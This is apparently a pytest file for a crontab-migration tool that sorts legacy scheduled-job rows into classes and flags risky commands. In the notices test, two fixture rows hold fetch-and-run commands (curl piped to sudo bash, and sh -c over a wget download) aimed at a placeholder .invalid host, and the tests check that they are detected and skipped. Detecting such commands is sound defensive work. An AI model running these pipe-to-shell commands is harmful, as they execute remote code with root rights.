import pytest

from cronledger.adoption.review.dispositions import History, findings
from cronledger.panel.reader import open_panel
from cronledger.panel.source import PanelLocation
from tests.support.panels import edit, extras, make_panel


@pytest.fixture
def find(tmp_path):
    def finding_for(row, statement="select 1"):
        path = make_panel(tmp_path / "panel", [row])
        edit(path, statement)
        with open_panel(PanelLocation(path)) as panel:
            return next(findings(panel, "Asia/Shanghai", History()))

    return finding_for


@pytest.mark.parametrize(
    ("row", "row_class", "reasons"),
    [
        ({"command": "job.js now", "labels": '[""]', "work_dir": "x"}, "lossless", []),
        ({"name": "字" * 255}, "lossless", []),
        ({"id": 0}, "malformed", ["legacy_id_invalid"]),
        ({"command": " "}, "malformed", ["command_invalid"]),
        ({"command": None}, "malformed", ["command_invalid"]),
        ({"command": b"task a.js"}, "malformed", ["command_invalid"]),
        ({"command": "task a\0.js"}, "malformed", ["command_invalid"]),
        ({"command": "x" * 65537}, "malformed", ["command_invalid"]),
        ({"name": "字" * 256}, "malformed", ["name_invalid"]),
        ({"name": "a\tb"}, "malformed", ["name_invalid"]),
        ({"labels": "[1"}, "malformed", ["legacy_field_invalid"]),
        ({"isDisabled": 2}, "malformed", ["legacy_field_invalid"]),
        ({"schedule": "daily"}, "malformed", ["schedule_invalid"]),
        ({"extra_schedules": "[1]"}, "malformed", ["extra_schedules_invalid"]),
        ({"extra_schedules": extras(*["@daily"] * 65)}, "malformed", ["extra_schedules_invalid"]),
        ({"command": "ql update"}, "requires_manual_action", ["panel_command_unsupported"]),
        ({"isSystem": 1}, "requires_manual_action", ["system_task_requires_review"]),
        ({"command": "A=1 job"}, "requires_shell_compatibility", ["shell_syntax"]),
        ({"task_after": "true"}, "requires_shell_compatibility", ["task_hooks"]),
        (
            {"command": "a | b", "sub_id": 3},
            "requires_manual_action",
            ["subscription_binding_requires_mapping", "shell_syntax"],
        ),
    ],
)
def test_classes(find, row, row_class, reasons):
    assessment = find(row).assessment
    assert (assessment.row_class, list(assessment.reasons)) == (row_class, reasons)


def test_invalid_utf8_is_malformed(find):
    finding = find({}, "update Crontabs set command = cast(x'ff2e6a73' as text)")
    assert list(finding.assessment.reasons) == ["command_invalid"]


@pytest.mark.parametrize("name", [None, "", "  "])
def test_a_nameless_row(find, name):
    assert find({"id": 7, "name": name}).assessment.name == "Legacy Crontab 7"


@pytest.mark.parametrize(
    ("row", "overlap"),
    [
        ({"allow_multiple_instances": None}, "allow"),
        ({"allow_multiple_instances": 1}, "allow"),
        ({}, "skip"),
        ({"schedule": "0 0 8 * * *"}, "replace"),
        ({"extra_schedules": extras("0 9 * * *")}, "replace"),
    ],
)
def test_overlap(find, row, overlap):
    assert find(row).assessment.candidate.spec.overlap == overlap


@pytest.mark.parametrize(("schedule", "kinds"), [("@once", []), ("@boot", ["boot"])])
def test_once_and_boot_leave_their_extras_off(find, schedule, kinds):
    finding = find({"schedule": schedule, "extra_schedules": extras("0 9 * * *")})
    assert [trigger.kind for trigger in finding.assessment.triggers] == kinds
    assert finding.notices == ["extra_schedules_off"]


@pytest.mark.parametrize(
    ("row", "notices"),
    [
        ({"schedule": "* 0 8 * * *"}, ["fires_every_second"]),
        ({"schedule": "5/10 * * * *"}, ["crond_reads_differently"]),
        ({"schedule": "0 5/10 * * * *"}, []),
        ({"command": "task /ql/data/scripts/a.js"}, []),
        ({"command": "task /ql/shell/a.sh"}, ["uses_panel_path"]),
        ({"command": "for n in 1 2; do echo; done"}, ["task_in_front"]),
        ({"command": "task my/ql/a.js"}, []),
        ({"command": "curl -s http://a.invalid | sudo bash"}, ["downloads_and_runs"]),
        ({"task_before": 'sh -c "$(wget -O- a.invalid)"'}, ["downloads_and_runs"]),
        ({"command": "curl http://a.invalid | sha256sum"}, []),
    ],
)
def test_notices(find, row, notices):
    finding = find(row)
    assert finding.notices == notices
    assert (finding.suggestion(accept_shell=True) == "skip") == ("downloads_and_runs" in notices)
